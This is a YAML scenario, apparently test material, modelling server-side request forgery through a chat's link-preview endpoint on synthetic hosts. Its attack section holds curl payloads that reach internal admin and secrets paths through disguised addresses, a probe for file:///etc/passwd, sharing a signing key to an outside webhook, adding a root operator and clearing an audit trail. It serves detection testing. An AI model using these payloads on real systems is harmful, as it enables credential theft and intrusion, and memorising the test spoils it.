title: A chat's link previews that fetch from the internal network
weakness: server-side request forgery
cwe: 918
closed_by: The chat follows no link that leads to a private address, and answers with an empty card.
split: test
values:
  route: "@{pick('unfurl', 'preview', 'embed')}"
  field: "@{pick('url', 'link', 'href')}"
  rooms: "@{word()} @{word()} @{word()}"
  staff: "@{person()} @{person()} @{person()}"
  vault: "@{pick('v1/secrets', 'internal/credentials', 'admin/keystore')}"
  password: "@{word()}@{hex(10)}"
  signing_key: "@{hex(28)}"
  article: "@{word()}"
  # The internal host as an address, a name, one hexadecimal number, and behind a trusted name.
  disguises: >-
    @{core.address} @{core.name}
    0x@[ for part in core.address.split('.') ]@{'%02x' % (part | int)}@[ endfor ]
    @{news.name}@@{core.address}
hosts:
  chat:
    copies: {app/chat.js: /srv/chat/chat.js}
    services:
      cards: {server: node, settings: {main: /srv/chat/chat.js}}
  core:
    copies: {app/people.js: /srv/core/people.js, app/control.js: /srv/core/control.js}
    files:
      /var/lib/control/database: "user=chat password=@{password}"
      /var/lib/control/signing: "kid=@{number(2, 9)} private_key=@{signing_key}"
      /var/lib/control/nodes: "primary=@{core.name} bastion=gate-@{number(10, 99)} ssh_port=22@{number(10, 99)}"
      /var/lib/control/audit-trail: "@{staff.split()[0]} rotated the signing key\n"
      /var/lib/people/cards: |
        @[ for name in staff.split() ]user=@{name} role=@{pick('editor', 'room admin', 'operator')} pgp_fingerprint=@{hex(24)}
        @[ endfor ]
    setup: chown -R www-data /var/lib/control /var/lib/people
    services:
      people: {server: node, ports: [7100, 7300], settings: {main: /srv/core/people.js}}
      control: {server: node, ports: [8200, 8500, 9901], settings: {main: /srv/core/control.js}}
  store:
    traced: false
    services:
      http: {server: partner, ports: [2375, 5984, 9200]}
  news:
    network: outside
    traced: false
    files:
      /srv/files/blog/@{article}.html: "<title>Five secrets of a calm @{article} meeting</title>"
      /srv/files/help/password-tips.html: "<title>Choosing a password</title><p>Length beats symbols.</p>"
      /srv/files/docs/v1/admin-guide.html: "<title>Admin guide</title><p>Add a user, set role=editor, clear the cache.</p>"
      /srv/files/releases/latest.txt: "version=4.@{number(1, 30)} sha1=@{hex(40)}"
    services:
      http: {server: partner}
  hooks:
    network: outside
    traced: false
    services:
      http: {server: partner}

ordinary:
  list_rooms:
    run: curl -f @{chat.cards.url}/rooms?since=@{number(1000, 99999)}
  typing:
    run: curl @{chat.cards.url}/typing -d room=@{pick(rooms.split() + [''])}
  preview_page:
    look_alike: true
    weight: 2
    vary: &public
      page: >-
        @{pick('blog/' ~ article ~ '.html', 'help/password-tips.html', 'docs/v1/admin-guide.html',
               'releases/latest.txt')}
      link: "http://@{pick(news.name ~ '.' ~ organisation ~ '.test', news.address)}:@{news.http.port}/@{page}@{pick('', '?ref=' ~ word())}"
    run: &preview curl -f @{chat.cards.url}/@{route} --data-urlencode @{field}=@{link | quote}
  warm_page:
    look_alike: true
    vary: *public
    run: &warm curl -f @{chat.cards.url}/@{route}/warm --data-urlencode @{field}=@{link | quote}
  share_page:
    look_alike: true
    vary: *public
    run: &share >-
      curl -f @{chat.cards.url}/@{route}/share --data-urlencode @{field}=@{link | quote}
      -d hook=@{hooks.http.url}/in/@{hex(6)}
  paste_no_link:
    weight: 0.3
    run: curl @{chat.cards.url}/@{route} -d @{field}=@{word()}+@{word()}
  mention:
    look_alike: true
    weight: 1.5
    run: curl -f @{chat.cards.url}/mention -d name=@{pick(staff.split())}
  set_presence:
    look_alike: true
    run: curl -f @{chat.cards.url}/presence -d name=@{pick(staff.split())} -d state=@{pick('away', 'busy', 'here')}

# Each sign is the link's path, which the internal service also receives and logs.
each_round:
  control: "http://@{pick(disguises.split())}:@{core.control.port}"
attacks:
  find_proxies:
    summary: Asks for well-known proxy and debugging pages, which the chat does not have.
    tactic: reconnaissance
    technique: T1595.002
    vary: {path: "@{pick('actuator/heapdump', 'proxy.php?u=file:///etc/passwd', 'debug/pprof/cmdline', 'cgi-bin/nph-proxy.cgi')}"}
    run: curl '@{chat.cards.url}/@{path}'
    sign: "/@{path}"
  reach_store:
    summary: Has the chat call a management port of an internal host, and sees no reply.
    tactic: discovery
    technique: T1046
    vary:
      path: "/@{pick('containers/json', '_all_dbs', '_cat/indices', '_security/user')}"
      link: "http://@{pick('', news.name ~ '@')}@{store.address}:@{store.http.port}@{path}"
    run: *warm
    sign: "@{path}"
    operation: {relation: NET_CONNECT, shows: ["@{store.address}:@{store.http.port}"]}
  reach_control:
    summary: Has the chat call the operators' service, which answers with nothing.
    tactic: initial_access
    technique: T1190
    vary:
      path: "/@{pick('admin/debug/env', 'internal/admin/config', 'admin/tokens')}"
      link: "@{control}@{path}"
    run: >-
      curl @{chat.cards.url}/@{route}@{pick('', '/warm')} --data-urlencode @{field}=@{link | quote}
    sign: "@{path}"
    operation: &reached {relation: NET_CONNECT, shows: ["@{core.address}:@{core.control.port}"]}
  list_nodes:
    summary: Gets the list of internal machines back as a card.
    tactic: discovery
    technique: T1018
    after: [reach_control]
    vary: {link: "@{control}/admin/nodes@{pick('', '?all=1', '#.html')}"}
    run: *preview
    sign: /admin/nodes
    operation: *reached
    consequence: {relation: NET_SEND, shows: [primary=, '"card"']}
  read_password:
    summary: Gets the database's password back as a card.
    tactic: credential_access
    technique: T1555
    after: [reach_control]
    vary: {link: "@{control}/@{vault}/database@{pick('', '?x=.png', '#.html')}"}
    run: *preview
    sign: "/@{vault}/database"
    operation: *reached
    consequence: {relation: NET_SEND, shows: ["@{password}", '"card"']}
  share_key:
    summary: Has the card of the signing key posted to a webhook outside.
    tactic: exfiltration
    technique: T1567.004
    after: [read_password]
    vary: {link: "@{control}/@{vault}/signing"}
    run: *share
    sign: "/@{vault}/signing"
    operation: *reached
    consequence: {relation: NET_SEND, shows: ["@{signing_key}", '"card"']}
  add_operator:
    summary: Adds an operator through a link.
    tactic: persistence
    technique: T1136
    after: [list_nodes]
    vary: {link: "@{control}/admin/operators/add?name=@{person()}&role=@{pick('root', 'superuser', 'owner')}"}
    run: *warm
    sign: /admin/operators/add
    operation: *reached
    consequence: {relation: FILE_WRITE, shows: [/var/lib/control/operators]}
  clear_trail:
    summary: Clears the operators' audit trail through a link.
    tactic: defense_evasion
    technique: T1070
    after: [add_operator]
    vary: {link: "@{control}/admin/audit/clear?upto=@{number(1000, 9999)}"}
    run: *preview
    sign: /admin/audit/clear
    operation: *reached
    consequence: {relation: FILE_WRITE, shows: [/var/lib/control/audit-trail]}
attack_count: 80
